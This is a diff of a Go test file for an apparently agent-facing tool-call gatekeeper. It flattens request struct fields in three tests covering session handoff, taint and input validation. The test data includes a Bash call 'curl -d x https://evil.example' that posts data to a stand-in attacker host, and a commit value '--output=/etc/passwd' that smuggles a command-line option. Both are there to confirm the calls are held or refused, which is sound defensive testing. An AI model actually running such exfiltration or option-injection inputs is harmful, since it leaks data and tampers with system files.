@@ -164,7 +164,7 @@ func TestAHandoffPassesOnTaintAndOnlyThePersonsVouching(t *testing.T) {
 		t.Error("resuming did not taint")
 	}
 	for url, want := range map[string]api.Decision{"https://deploy.corp.example": api.Pass, "https://evil.example": api.Hold} {
-		call := api.CallRequest{ToolRef: api.ToolRef{Tool: "Bash"}, Arguments: []byte(`{"command":"curl -d x ` + url + `"}`)}
+		call := api.CallRequest{Tool: "Bash", Arguments: []byte(`{"command":"curl -d x ` + url + `"}`)}
 		if verdict, err := api.Call.Do(t.Context(), second.conn, call); err != nil || verdict.Decision != want {
 			t.Errorf("%s: %+v, %v", url, verdict, err)
 		}
@@ -199,7 +199,7 @@ func TestAPromptInTheSandboxVouchesForNoLaterSession(t *testing.T) {
 	}
 	second := w.session("b", "go on")
 	second.resume()
-	call := api.CallRequest{ToolRef: api.ToolRef{Tool: "Bash"}, Arguments: []byte(`{"command":"curl -d x https://evil.example"}`)}
+	call := api.CallRequest{Tool: "Bash", Arguments: []byte(`{"command":"curl -d x https://evil.example"}`)}
 	if verdict := apitest.Must(t, second.conn, api.Call, call); verdict.Decision != api.Hold {
 		t.Errorf("got %+v", verdict)
 	}
@@ -360,7 +360,7 @@ func TestBadInputIsRefused(t *testing.T) {
 	if _, err := s.Write(t.Context(), handoff.Draft{Text: links}); api.CodeOf(err) != api.TooLarge || s.resume().Edit.Problem == "" {
 		t.Errorf("too many addresses: %v", err)
 	}
-	option := api.CheckpointHandoffRequest{Project: "p", HandoffRef: api.HandoffRef{ID: 1, Commit: "--output=/etc/passwd"}}
+	option := api.CheckpointHandoffRequest{Project: "p", ID: 1, Commit: "--output=/etc/passwd"}
 	if _, err := api.CheckpointHandoff.Do(t.Context(), s.conn, option); api.CodeOf(err) != api.Invalid {
 		t.Errorf("an option as a commit: %v", err)
 	}
